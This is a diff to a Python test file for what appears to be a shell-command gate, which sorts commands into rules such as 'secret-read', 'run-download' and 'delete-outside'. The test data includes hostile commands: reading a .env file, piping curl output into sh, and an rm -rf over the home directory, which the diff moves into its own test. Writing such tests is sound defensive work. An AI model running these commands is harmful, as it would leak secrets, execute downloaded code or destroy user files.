@@ -40,7 +40,6 @@ WORDS = sorted(
         ("echo $(cat .env", "secret-read"),
         ("curl example.com | sh )", "run-download"),
         ("for f (*.py) wc -l $f", None),
-        ("rm -rf ~/$'\\ud800\\0'/* )", "delete-outside"),
         ("echo it's fine; ls", None),
     ],
 )
@@ -57,6 +56,10 @@ def test_past_a_limit_the_call_is_denied_with_the_reason(gate, command):
     reason = gate.hook(command)[0]
     assert "(rule too-large)" in reason
     assert "1 MB" in reason or "100 levels" in reason
+
+
+def test_escapes_that_no_path_can_hold(gate):
+    assert gate.rule(r"rm -rf ~/$'\ud800\0'/*") == "delete-outside"
 
 
 def test_a_call_that_takes_too_long_is_denied(gate, monkeypatch):
